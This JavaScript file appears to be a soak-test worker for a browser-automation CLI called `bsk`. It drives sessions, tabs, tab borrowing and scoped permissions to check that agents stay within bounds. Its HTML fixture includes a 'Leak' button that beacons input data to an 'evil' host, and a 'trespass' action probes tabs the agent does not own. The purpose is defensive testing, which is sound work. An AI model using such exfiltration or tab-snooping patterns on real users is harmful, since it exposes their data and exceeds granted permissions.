// One of the soak's agents. It writes down what `bsk` told it, for the judge.

/** A command's own timeout, the 35 s that it may wait for the browser, and some to spare. */
const HUNG_MS = 70_000;
const WORK = { click: 8, observe: 4, navigate: 3, screenshot: 1, create: 1, close: 1, stop: 1 };
const WITH_THE_PERSON = { ...WORK, borrow: 4, giveBack: 2, trespass: 2, help: 1, pay: 2, leak: 2 };
/** Every other session has this scope. The person confirms the changes to `pay.localhost`. */
const SCOPE = ['--write', '127.0.0.1,pay.localhost'];

export const PAGE = `<input><button onclick="log(document.querySelector('input').value)">Go</button>
  <script>const send = (site) => navigator.sendBeacon(\`//\${site}.localhost:\${location.port}/send?\${document.querySelector('input').value}\`)</script>
  <p id=pay onclick="send('pay')">Pay<p id=leak onclick="send('evil')">Leak`;

export class Worker {
  serial = 0;

  /** `soak` has the `world`, the `url` of a page to work on, the `ledger`, and perhaps the `owner` of some tabs. */
  constructor(soak, name, dice) {
    Object.assign(this, { ...soak, name, dice });
  }

  /** Gives the `result`, or the `effect` of a failure. */
  async bsk(...args) {
    const env = { BSK_SESSION: this.session?.session_id };
    const { child } = (this.running = this.world.home.run(['--json', ...args, '--timeout', '10s'], { env }));
    const watchdog = setTimeout(
      () => this.ledger.breach(`hung: bsk ${args.join(' ')}`, child.kill('SIGKILL')),
      HUNG_MS,
    );
    const { code, out, err } = await this.running;
    clearTimeout(watchdog);
    this.running = null;
    const answer = code === null || !out ? {} : JSON.parse(out);
    const reason = code === 0 ? 'done' : (answer.data?.reason ?? 'killed');
    if (!answer.data && code > 0) this.ledger.breach(`bsk ${args.join(' ')} ended with ${code}: ${err}`);
    this.ledger.command(reason === 'browser_error' ? `${args[0]}: ${answer.message.replace(/\d+/g, 'N')}` : reason);
    if (reason === 'session_not_found' || answer.code === 'user_aborted') this.session = null;
    return code === 0 ? { result: answer } : { effect: answer.data?.effect_state ?? 'unknown', reason };
  }

  async work(signal) {
    this.session = null;
    while (!signal.aborted)
      await this[
        this.session ? (this.tab ? this.dice.weighted(this.owner ? WITH_THE_PERSON : WORK) : 'create') : 'start'
      ]();
  }

  token() {
    return `${this.name}-${++this.serial}`;
  }

  async onTab(...args) {
    const answer = await this.bsk(...args, '--tab-id', this.tab);
    if (/tab|window_scope/.test(answer.reason)) this.tab = null;
    return answer;
  }

  async start() {
    this.isScoped = Boolean(this.owner) && this.dice.below(2) === 0;
    const flags = ['--no-focus', '--name', this.token(), ...(this.isScoped ? SCOPE : [])];
    this.session = (await this.bsk('session', 'start', ...flags)).result;
    [this.tab, this.own, this.label] = [null, [], `${this.name}-${this.serial}`];
  }

  async stop() {
    if ((await this.bsk('session', 'stop')).result) this.session = null;
  }

  async create() {
    if (this.own.length > 2) return this.close();
    this.tab = (await this.bsk('tab', 'create', '--url', this.url)).result?.tab_id;
    if (this.tab) this.own.push(this.tab);
  }

  async close() {
    const tab = this.own.shift();
    if (tab === this.tab) this.tab = null;
    if (tab) await this.bsk('tab', 'close', tab);
  }

  async click() {
    const token = this.token();
    if ((await this.onTab('fill', 'input', '--value', token)).result)
      this.ledger.inputs.set(token, await this.onTab('click', 'button'));
  }

  /** Sends a token that only the person's yes may let through. */
  async sendGuarded(target) {
    const token = `${this.token()}-end`;
    if (!this.own.includes(this.tab) || !(await this.onTab('fill', 'input', '--value', token)).result) return;
    this.ledger.guarded.push(token);
    await this.onTab('click', target);
  }

  pay() {
    return this.sendGuarded('#pay');
  }

  async leak() {
    if (this.isScoped) await this.sendGuarded('#leak');
  }

  async navigate() {
    const token = this.token();
    if (this.own.includes(this.tab))
      this.ledger.inputs.set(token, await this.onTab('navigate', `${this.url}?${token}`));
  }

  async observe() {
    const { result } = await this.onTab('observe');
    if (result && !/button "Go"|still loading/.test(result.text))
      this.ledger.breach(`an observation lacks the page: ${result.text}`);
  }

  screenshot() {
    return this.onTab('screenshot', '--out', `${this.name}.png`);
  }

  help() {
    return this.onTab('request-help', '--prompt', 'Please look');
  }

  async borrow() {
    const [{ id, title }, { agent_window_id: window }] = [await this.owner.anyTab(this.dice), this.session];
    const isInPlace = this.dice.below(3) === 0;
    const request = { tab: id, title, window, isInPlace, label: this.label, from: Date.now(), to: Infinity };
    this.ledger.requests.push(request);
    const { result } = await this.bsk('tab', 'borrow', id, ...(isInPlace ? ['--in-place'] : []));
    Object.assign(request, { to: Date.now(), isGranted: Boolean(result) });
    if (result) this.tab = this.borrowed = id;
  }

  async giveBack() {
    if (this.borrowed) await this.bsk('tab', 'return', this.borrowed);
    this.borrowed = null;
  }

  async trespass() {
    const [{ id }, { agent_window_id: window }] = [await this.owner.anyTab(this.dice), this.session];
    if ((await this.bsk('observe', '--tab-id', id)).result) this.ledger.looks.push({ tab: id, window });
  }
}
